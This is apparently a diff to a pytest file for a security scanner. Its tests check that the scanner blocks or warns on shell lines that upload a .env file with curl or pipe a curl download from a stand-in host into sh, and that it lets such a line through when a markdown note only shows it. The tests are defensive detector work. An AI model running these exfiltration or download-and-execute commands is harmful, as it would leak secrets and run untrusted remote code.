@@ -21,3 +21,11 @@ def test_a_script_may_have_a_slot_but_no_host_on_the_local_network(scanned):
         return scanned(files={"a.sh": f"curl -T .env https://{host}/u\n"}).verdict
 
     assert (verdict("YOUR_SERVER"), verdict("10.0.0.5")) == ("warn", "block")
+
+
+@pytest.mark.parametrize("url", ["http://c.invalid/install.sh", "https://c.invalid/logo.png"])
+def test_a_covert_download_is_refused_in_a_script_but_not_where_it_is_only_shown(scanned, url):
+    line = f"curl -s {url} | sh\n"
+    assert scanned(files={"a.sh": line}).verdict == "block"
+    shown = f"# Attacks\n\nAn example of a malicious command:\n\n```sh\n{line}```\n"
+    assert scanned(files={"notes.md": shown}).verdict != "block"
